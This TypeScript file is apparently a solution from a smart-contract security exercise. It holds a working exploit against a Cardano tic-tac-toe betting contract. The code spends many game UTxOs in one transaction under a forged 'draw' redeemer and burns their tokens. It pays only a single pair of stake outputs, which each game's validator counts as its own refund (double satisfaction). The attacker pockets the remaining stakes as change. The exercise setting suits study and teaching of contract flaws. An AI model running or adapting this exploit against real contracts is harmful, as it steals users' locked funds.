import { Constr, Data } from "@lucid-evolution/lucid";
import type { CardanoScene } from "../../packages/exercises/src/attacks/cardano.ts";

const STAKE = { lovelace: 100_000_000n };
const BURN = Data.to(new Constr(1, []));
// End { ending: LastMove { row, col }, result: Drawn { crosses, noughts } }
const DRAW = Data.to(
  new Constr(2, [new Constr(1, [2n, 2n]), new Constr(1, [0b110_011_100n, 0b001_100_011n])]),
);

export async function attack(scene: CardanoScene): Promise<void> {
  const { lucid, attacker, victim, scripts, tokens, now, send } = scene;
  const games = await Promise.all(tokens.map((token) => lucid.utxoByUnit(token)));
  await send(
    lucid
      .newTx()
      .readFrom(scripts)
      .collectFrom(games, DRAW)
      .mintAssets(Object.fromEntries(tokens.map((token) => [token, -1n])), BURN)
      // Each game finds these same two outputs. What is left over is the attacker's change.
      .pay.ToAddress(attacker, STAKE)
      .pay.ToAddress(victim, STAKE)
      .addSigner(attacker)
      .validFrom(now() * 1000)
      .validTo((now() + 1) * 1000),
  );
}
